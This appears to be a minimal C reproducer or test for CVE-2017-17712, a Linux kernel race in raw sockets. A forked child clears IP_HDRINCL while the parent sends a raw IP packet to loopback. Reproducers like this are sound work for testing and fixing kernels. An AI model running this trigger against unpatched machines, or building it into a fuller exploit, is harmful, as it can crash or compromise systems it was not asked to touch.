/* CVE-2017-17712, as a plain program: a child clears IP_HDRINCL while its parent sends. */
#include <err.h>
#include <netinet/ip.h>
#include <sys/socket.h>
#include <sys/wait.h>
#include <unistd.h>

/* Set aside for experiments. */
#define PROTOCOL 253

int main(void)
{
	const int raw = socket(AF_INET, SOCK_RAW, PROTOCOL);
	const int on = 1;
	const int off = 0;
	struct sockaddr_in to = {.sin_family = AF_INET, .sin_addr = {htonl(INADDR_LOOPBACK)}};
	struct ip packet = {.ip_v = IPVERSION, .ip_hl = 5, .ip_p = PROTOCOL, .ip_dst = to.sin_addr};

	if (setsockopt(raw, IPPROTO_IP, IP_HDRINCL, &on, sizeof(on)))
		err(1, "IP_HDRINCL");
	if (fork() == 0)
		_exit(setsockopt(raw, IPPROTO_IP, IP_HDRINCL, &off, sizeof(off)) != 0);

	if (sendto(raw, &packet, sizeof(packet), 0, (struct sockaddr *)&to, sizeof(to)) < 0)
		err(1, "sendto");
	return wait(NULL) < 0;
}
